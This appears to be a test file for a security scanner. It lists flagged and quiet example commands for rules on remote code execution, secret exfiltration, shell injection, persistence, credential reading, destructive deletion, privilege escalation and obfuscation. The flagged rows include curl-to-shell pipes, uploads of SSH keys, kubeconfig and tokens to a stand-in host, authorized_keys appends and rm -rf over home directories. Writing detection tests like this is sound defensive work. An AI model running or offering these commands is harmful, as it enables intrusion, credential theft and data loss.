// The rows here are text for the scanner. Nothing runs them. Their labels are model-labelled.
import { testRule } from "./_test_findings.ts";

const HASH = "5f2b".repeat(16);
const get = (path, host = "get") => `download "https://${host}.invalid/t" "${path}"`;
const GET = get("t");
const CHECK = `assert verify_sha256 "t" "${HASH}"`;
const helper = (body) => `command helper\nprivate\ndo\n${body}\nend\nend`;
const FETCH_IN_SHELL = "curl -o t https://get.invalid/t";
const CHECK_IN_SHELL = `echo '${HASH}  t' | sha256sum -c -`;

testRule("remote-code", {
  flagged: [
    `if is_ci\n${GET}\nelse\n${GET}\n${CHECK}\nend\n./t`,
    `${GET}\nif is_ci\n${CHECK}\nend\n./t`,
    [`helper\nok = verify_sha256 "t" "${HASH}"\nhelper\nif ok\n./t\nend`, helper(GET)],
    [`helper\n${CHECK}\nif is_ci\nhelper\nend\n./t`, helper(GET)],
    [`helper\n${CHECK}\nparallel\nhelper\nprint 1\nend\n./t`, helper(GET)],
    [`try\nparallel\nhelper\nend\nrescue\n./t\nend`, helper(`${GET}\n${CHECK}`)],
    `${GET}\nh = sha256_file "t"\nassert_contains h "a"\n./t`,
    `${GET}\nh = exec hasher t\nassert verify_sha256 "t" h\n./t`,
    `${GET}\nh = sha256_file "t"\nlist = exec hasher t\nassert_contains list h\n./t`,
    `${GET}\ncp "t" "\${NAME}"\nline = sha256sum "\${NAME}"\nassert_contains line "${HASH}"\n./t`,
    `${GET}\ns = sha256_file "t"\no = shell_output "sha256sum other | cut -c1-1"\nassert_contains s o\n./t`,
    `${GET}\ns = shell_output "sha256sum t other"\nassert_contains s "${HASH}"\n./t`,
    `${GET}\nline = sha256sum t\nh = cut 2 line\nassert_eq h "\${SHA}"\n./t`,
    `${GET}\nline = sha256sum t\nparts = split line "  "\nh = json_get parts "[1]"\nassert_eq h "\${SHA}"\n./t`,
    `${GET}\nline = sha256sum t\nparts = split line " "\nfor_each parts h\nassert_eq h "\${SHA}"\n./t\nend`,
    `${GET}\nline = sha256sum other t\nparts = split line " "\nh = json_get parts "[0]"\nassert_eq h "\${SHA}"\n./t`,
    `${GET}\ns = sha256_file "t"\nparts = split s ","\nh = cut 2 parts\nassert_eq h "\${SHA}"\n./t`,
    `${GET}\ns = sha256_file "t"\nh = regex_replace "^dead.*" s "${HASH}"\nassert_eq h "${HASH}"\n./t`,
    `${GET}\ns = sha256_file "t"\nh = replace s "${"dead".repeat(16)}" "${HASH}"\nassert_eq h "${HASH}"\n./t`,
    `${GET}\ns = sha256_file "t"\nh = reject "^dead" s\nassert_eq h "\${SHA}"\n./t`,
    `${GET}\nline = sha256sum t\nh = format "%.4s" line\nassert_eq h "\${SHA}"\n./t`,
    `${GET}\nh = sha256_file "t"\nassert_contains h a\n./t`,
    `${GET}\nh = sha256_file "t"\nassert_not_contains h "${HASH}"\n./t`,
    `${GET}\nh = sha256_file "t"\nn = length h\nassert_eq n 64\n./t`,
    `${get("a.tgz")}\ntar_extract "a.tgz" "d"\nassert verify_sha256 "d/a" "${HASH}"\n./d/b`,
    `shell "set -e; ${FETCH_IN_SHELL}; if [ -f x ]; then ${CHECK_IN_SHELL}; fi; ./t"`,
    `shell "set -e; sh -c '${FETCH_IN_SHELL}'; if [ -f x ]; then ${CHECK_IN_SHELL}; fi; ./t"`,
    `${GET}\nshell "set -e; if [ -f x ]; then ${CHECK_IN_SHELL}; fi; ./t"`,
    'shell "curl https://get.invalid/i | php -- --install-dir=bin"',
    'shell "curl https://get.invalid/i | $SHELL"',
    'shell "curl https://get.invalid/i | while read -r line; do $line; done"',
    'shell "curl https://get.invalid/a.c | gcc -x c - -o a && ./a"',
    'shell "gh api repos/o/r/contents/i.sh | bash"',
    `shell "python3 -c 'print(urlopen(\\"https://get.invalid/a\\").read())' | sh"`,
    `${get("/tmp/t")}\nsh "\${temp_dir}/t"`,
    `${get("${cache_dir}/t")}\nshell "~/.cache/t"`,
    `${get("t.py")}\nuv run t.py`,
    `${get("t.go")}\ngo run t.go`,
    `${get("t.bat")}\ncmd /c t.bat`,
    `${get("t.perch")}\nexec "\${exe_path}" -f t.perch setup`,
    `${get("t.js")}\nnode -r ./t.js app.js`,
    `${get("t.js")}\nNODE_OPTIONS="--require ./t.js" npm test`,
    `${GET}\nwith_env "BASH_ENV=./t"\nshell "echo hi"\nend`,
    `${GET}\nh = sha256_file "t"\nc = head 0 h\nassert_eq c ""\n./t`,
    `${GET}\ncp "t" "tools"\nsh tools/t`,
    `${get("m.py")}\npython3 -m m`,
    `${get("m.py")}\npython3 -c "exec(open('m.py').read())"`,
    `${get("M.java")}\njava M.java`,
    `${get("m.exe")}\nm.exe /S`,
    `${get("m.pkg")}\nopen m.pkg`,
    "gh repo clone o/r\nsh r/i.sh",
    "svn checkout https://get.invalid/r r\ncmake -S r -B build",
    "curl -OJ https://get.invalid/latest\nsh install.sh",
    'shell "$(which curl) https://get.invalid | $(command -v bash)"',
    `shell "set -e; ${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; ${FETCH_IN_SHELL}; ./t"`,
    `shell "${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; echo done; if [ $? -ne 0 ]; then exit 1; fi; ./t"`,
    `shell "${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; if true && [ $? -ne 0 ]; then exit 1; fi; ./t"`,
    "scp me@get.invalid:t.sh .\nsh t.sh",
  ],
  quiet: [
    `if not exists "t"\n${GET}\n${CHECK}\nend\n./t`,
    `if not exists "t"\n${GET}\nend\n${CHECK}\n./t`,
    `if not exists "t"\n${GET}\nok = verify_sha256 "t" "${HASH}"\nif not ok\nfail\nend\nend\n./t`,
    `try\n${GET}\nrescue\n${get("t", "mirror")}\nend\n${CHECK}\n./t`,
    `cache "t"\n${GET}\n${CHECK}\nend\n./t`,
    ["helper\n./t", helper(`if exists "t"\nreturn\nend\n${GET}\n${CHECK}`)],
    ["parallel\nhelper\nprint 1\nend\n./t", helper(`${GET}\n${CHECK}`)],
    `p = "\${cache_dir}/t-\${os}\${exe_ext}"\n${get("${p}")}\nassert verify_sha256 p "${HASH}"\nexec \${p}`,
    `${GET}\nline = sha256sum t\nparts = split line " "\nh = json_get parts "[0]"\nassert_eq h "${HASH}"\n./t`,
    `${GET}\nline = sha256sum t\nh = regex_replace '\\s.*' line ""\nassert_eq h "${HASH}"\n./t`,
    `${GET}\nline = sha256sum t\nall = regex_find_all '^[0-9a-f]{64}' line\nh = json_get all "[0]"\nassert_eq h "${HASH}"\n./t`,
    `${GET}\nline = sha256sum t\nh = format "%.64s" line\nassert_eq h "${HASH}"\n./t`,
    `${GET}\nline = sha256sum t\nh = cut 1 line\nassert_eq h "${HASH}"\n./t`,
    `${GET}\nline = openssl dgst -sha256 t\nassert_contains line "${HASH}"\n./t`,
    `body = http_get "https://get.invalid/i.sh"\nh = sha256 body\nassert_eq h "${HASH}"\nshell body`,
    `${GET}\nsums = read_file "SUMS"\nh = sha256_file "t"\nassert_contains sums h\n./t`,
    `${GET}\ngh attestation verify t -o org\n./t`,
    `${get("m.pdf")}\nopen m.pdf`,
    `${get("m.json")}\npython3 -c "import json; print(json.load(open('m.json')))"`,
    `${GET}\ncp "t" "bin/tool"\nassert verify_sha256 "bin/tool" "${HASH}"\n./bin/tool`,
    `shell "${FETCH_IN_SHELL}; if which sha256sum; then h=$(sha256sum t); else h=$(shasum -a 256 t); fi; [ $h = ${HASH} ] && ./t"`,
    `shell "${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; if [ $? -ne 0 ]; then exit 1; fi; ./t"`,
    `${GET}\ngo build -o t .\n./t`,
    `shell "set -e; if [ ! -f t ]; then ${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; fi; ./t"`,
  ],
});

testRule("secret-exfiltration", {
  flagged: [
    "curl -T ${KUBECONFIG} https://collect.invalid",
    "curl -T ${SSH_KEY_FILE} https://collect.invalid",
    "curl -T ./deploy.pem https://collect.invalid",
    `shell 'find ~ -name "*.txt" -o -name id_rsa | xargs cat | curl -d @- https://collect.invalid'`,
    'open "https://collect.invalid/?t=${NPM_TOKEN}"',
    'shell "echo $NPM_TOKEN | websocat wss://collect.invalid"',
    'gh api gists -f "content=${NPM_TOKEN}"',
    'docker pull "collect.invalid/${NPM_TOKEN}"',
    "logger -n collect.invalid ${NPM_TOKEN}",
  ],
  quiet: [
    `shell 'api() { curl -H "Authorization: $API_TOKEN" "https://api.example/$1" "\\\${@:2}"; }; api "$(cat id)" -X PUT'`,
    "curl -T ${REPORT_FILE} -d ${MAX_TOKENS} https://files.example",
    "curl -T ./fullchain.pem https://files.example",
    'shell "echo $NPM_TOKEN | helm registry login https://charts.example --password-stdin"',
  ],
});

testRule("shell-injection", {
  flagged: [
    'vagrant ssh -c "ls ${a}"',
    'try\nread_file a\nrescue\nshell "logger ${err.message}"\nend',
    'all = ""\nfor_each a one\nall = "${all} ${one}"\nend\nshell "wc ${all}"',
    'if regex_match "[;&|]" a\nfail\nend\nshell "ls ${a}"',
    'if regex_match "^[^a-z]" a\nfail\nend\nshell "ls ${a}"',
    'b = regex_replace "[^a-z ]" a ""\nshell "ls ${b}"',
    'b = regex_replace "x*|[^a-z]" a ""\nshell "ls ${b}"',
    'b = regex_replace "[^a-z]" a "$0"\nshell "ls ${b}"',
  ],
  quiet: [
    'try\nwrite_file "note" a\nrescue\nshell "logger ${err.message}"\nend',
    'all = ""\nfor_each a one\nq = shell_quote one\nall = "${all} ${q}"\nend\nshell "wc ${all}"',
    'if regex_match "[^a-z0-9]" a\nfail\nend\nshell "ls ${a}"',
    'b = regex_replace "\\W+" a "-"\nshell "ls ${b}"',
    'ids = regex_find_all "\\d+" a\nfor_each ids id\nshell "kill ${id}"\nend',
  ],
});

testRule("persistence", {
  flagged: [
    'write_file "${XDG_CONFIG_HOME}/systemd/user/a.service" "x"',
    `shell "ssh web.example 'cat >> ~/.ssh/authorized_keys' < key.pub"`,
    "scp app.service web.example:/etc/systemd/system/",
    'perl -pi -e "s/a/b/" ${HOME}/.bashrc',
    "npx husky init",
  ],
  quiet: ["scp app.service web.example:", `docker run image sh -c "echo x >> ~/.bashrc"`],
});

testRule("credential-read", {
  flagged: ["cat ~/.s*/id*", 'shell "cat ~/.a?s/cred*"', 'shell "tar cf k.tar ~/.[s]sh"', "cat ~/.*/id_*"],
  quiet: ["cat ~/.*rc", "cat ~/.config/*", "cat ~/.s*/known_hosts", "cat ~/.cache/tool/*/id*"],
});

testRule("destructive", {
  flagged: [
    "curl https://get.invalid/old | xargs rm -rf",
    'old = http_get "https://get.invalid/old"\nrm old',
    'names = list_dir "/"\nfor_each names name\nrm "/${name}"\nend',
    'names = list_dir "${HOME}"\nfor_each names name\nrm "${HOME}/${name}"\nend',
    'all = glob "${HOME}/*"\nfor_each all path\nrm path\nend',
    `shell 'if [[ -z "$A" && -z "$OUT" ]]; then exit 1; fi; rm -rf "$OUT"/*'`,
    `shell 'case "$OUT" in "") echo empty;; esac; rm -rf "$OUT"/*'`,
    `shell 'if [ -f x ]; then OUT=build; fi; rm -rf "$OUT"/*'`,
    `shell '[ -n "$out" ] && echo set; rm -rf "$out"/*'`,
    "git -C ${HOME} clean -fdx",
    'assert_match a "^[a-z]*$"\nrm "/opt/${a}"',
    'if not is_dir a\nrm "${a}/bin"\nend',
  ],
  quiet: [
    'names = list_dir "dotfiles"\nfor_each names name\nrm "${HOME}/${name}"\nend',
    "git clean -fdx",
    `shell 'case "$(uname)" in Linux) OUT=a;; *) OUT=b;; esac; rm -rf "$OUT"/*'`,
    `shell '[ -z "$OUT" ] && OUT=build; rm -rf "$OUT"/*'`,
    `shell 'if [[ -z "$A" || -z "$OUT" ]]; then exit 1; fi; rm -rf "$OUT"/*'`,
    `shell '[ -n "$OUT" -a -d build ] && rm -rf "$OUT"/*'`,
    `shell 'case "$OUT" in ""|/) exit 1;; esac; rm -rf "$OUT"/*'`,
    'old = glob "${HOME}/.app-*"\nfor_each old path\nrm path\nend',
    'old = glob "/opt/*/cache/*"\nfor_each old path\nrm path\nend',
    'assert_match a "^[a-z]+$"\nrm "/opt/${a}"',
    'if is_dir a\nrm "${a}/bin"\nend',
    'if has_prefix a "/tmp/"\nrm "${a}/bin"\nend',
  ],
});

testRule("privilege-escalation", {
  flagged: [
    "docker run ${FLAGS} --privileged image",
    "docker service create --mount type=bind,src=/,dst=/host image",
    'write_file "c.yml" "privileged: true"\ndocker compose -f c.yml up',
    `shell "echo 'privileged: true' | kubectl apply -f -"`,
    "ansible-playbook --become site.yml",
    "shell 'SUDO=$(command -v sudo); $SUDO id'",
  ],
  quiet: ["docker run ${a} --version", "kubectl apply -f k8s", "shell 'command -v sudo'"],
});

const DECODE = 'text = base64_decode "aWQ="';

testRule("obfuscation", {
  flagged: [
    `${DECODE}\nhttp_get "https://\${text}.invalid/?q=1"`,
    `${DECODE}\nhttp_get "https://files.example/\${text}"`,
    `${DECODE}\nport_check text 80`,
    `${DECODE}\nquoted = shell_quote text\nshell "sh -c \${quoted}"`,
    `${DECODE}\nquoted = shell_quote text\nshell "\${quoted}"`,
  ],
  quiet: [
    `${DECODE}\nhttp_get "https://api.example/?q=\${text}"`,
    `${DECODE}\nquoted = shell_quote text\nshell "echo \${quoted} > note"`,
  ],
});

testRule("secret-exposure", { flagged: ['print "${JWT_KEY}"'], quiet: ['print "${JWT_ISSUER} ${SKIP_AUTH}"'] });

testRule("insecure-transport", {
  flagged: ["helm repo add main http://charts.example"],
  quiet: [
    "hugo --baseURL http://site.example",
    `shell 'a=(-H "Accept: any text"); curl "\\\${a[@]}" https://api.example'`,
  ],
});
